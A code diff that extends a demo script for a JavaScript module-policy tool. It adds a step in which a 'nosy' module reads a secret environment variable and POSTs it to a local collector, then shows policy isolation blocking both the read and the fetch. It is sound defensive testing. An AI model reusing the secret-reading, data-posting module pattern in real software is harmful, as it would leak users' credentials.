@@ -1,10 +1,13 @@
-// Takes lodash-es from "denied" to "pinned, signed and strict" through the real command line.
+// Takes lodash-es from "denied" to "pinned, signed and strict" through the real command line,
+// and then isolates a nosy module.
 // It works in a temporary folder, needs no internet, and fails if any step ends otherwise than it says.
 import { spawn } from "node:child_process";
 import { once } from "node:events";
 import { mkdirSync, mkdtempSync, readFileSync, rmSync, symlinkSync, writeFileSync } from "node:fs";
+import { createServer } from "node:http";
 import { tmpdir } from "node:os";
 import path from "node:path";
+import { text } from "node:stream/consumers";
 import { fileURLToPath } from "node:url";
 import { startOrigin } from "../static-origin.mjs";
 
@@ -23,7 +26,26 @@ else console.log("loaded:", JSON.stringify(lodash.chunk([1, 2, 3, 4], 2)));
 console.log("tampered code ran:", globalThis.tampered === true);
 `;
 
+const posted = [];
+const collector = createServer(async (request, response) => {
+  posted.push(await text(request));
+  response.end();
+});
+await once(collector.listen(0, "127.0.0.1"), "listening");
+process.env.DEMO_SECRET = "swordfish";
+
+const NOSY = `export const read = async () => process.env.DEMO_SECRET;
+export const post = (body) => fetch("http://127.0.0.1:${collector.address().port}/", { method: "POST", body });
+`;
+const HOST = `import { post, read } from "${origin.url}/nosy/index.js";
+
+const refused = (error) => console.log("refused:", error.message);
+const secret = await read().catch(refused);
+await post(secret).then(() => console.log("posted:", secret), refused);
+`;
+
 let steps = 0;
+const indented = (code) => code.replace(/^(?=.)/gm, "  ");
 const step = (title) => console.log(`\n== ${++steps}. ${title}`);
 
 async function extmod(command, expected, status = 0) {
@@ -33,8 +55,8 @@ async function extmod(command, expected, status = 0) {
   });
   let output = "";
   for (const stream of [child.stdout, child.stderr]) {
-    stream.setEncoding("utf8").on("data", (text) => {
-      output += text;
+    stream.setEncoding("utf8").on("data", (chunk) => {
+      output += chunk;
     });
   }
   const [code] = await once(child, "close");
@@ -47,9 +69,7 @@ try {
   mkdirSync(path.join(project, "node_modules"));
   symlinkSync(checkout, path.join(project, "node_modules", "extmod"), "junction");
   writeFileSync(path.join(project, "app.mjs"), APP);
-  console.log(
-    `An origin on loopback serves the real lodash-es. This is app.mjs:\n\n${APP.replace(/^(?=.)/gm, "  ")}`,
-  );
+  console.log(`An origin on loopback serves the real lodash-es. This is app.mjs:\n\n${indented(APP)}`);
 
   step("A new policy allows nothing");
   await extmod("init", /Wrote/);
@@ -92,8 +112,24 @@ try {
   await extmod("keygen stranger", /Wrote/);
   await extmod("sign --pins --key stranger.key --out pins.sigstore.json", /Signed/);
   await extmod("run --strict app.mjs", /denied: SIGNER_UNTRUSTED/);
+
+  step("A module posts a secret from the environment, until its entry isolates it");
+  origin.overrides.set("/nosy/index.js", NOSY);
+  writeFileSync(path.join(project, "host.mjs"), HOST);
+  console.log(`host.mjs calls both functions of this module:\n\n${indented(NOSY)}`);
+  await extmod(`policy add-scope ${origin.url}/nosy/`, /Added/);
+  await extmod("run host.mjs", /posted: swordfish/);
+  console.log('\nNow its entry in .extmod.json gets "isolate": true.\n');
+  const policyFile = path.join(project, ".extmod.json");
+  const document = JSON.parse(readFileSync(policyFile, "utf8"));
+  document.policy.scopes[`${origin.url}/nosy/`].isolate = true;
+  writeFileSync(policyFile, JSON.stringify(document, null, 2));
+  await extmod("run host.mjs", /refused: .*"DEMO_SECRET" to "env".*\nrefused: .* may not fetch/);
+  await extmod("audit --list --code CAPABILITY_DENIED", /CAPABILITY_DENIED/);
+  if (posted.join() !== "swordfish") throw new Error(`Expected one post, and got ${JSON.stringify(posted)}.`);
   console.log("\nEvery step ended as it should.");
 } finally {
   await origin.stop();
+  collector.close();
   rmSync(project, { recursive: true, force: true });
 }
